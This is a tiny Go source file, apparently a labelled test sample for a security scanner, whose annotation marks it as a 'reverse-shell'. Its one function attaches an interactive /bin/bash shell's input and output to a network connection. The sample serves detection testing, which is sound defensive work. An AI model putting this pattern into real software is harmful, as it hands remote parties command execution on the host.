// A handler gets its connection from the caller.
package sample

import (
	"net"
	"os/exec"
)

func Attach(conn net.Conn) error {
	shell := exec.Command("/bin/bash", "-i")
	shell.Stdin = conn
	shell.Stdout = conn
	return shell.Run() // expect: reverse-shell
}
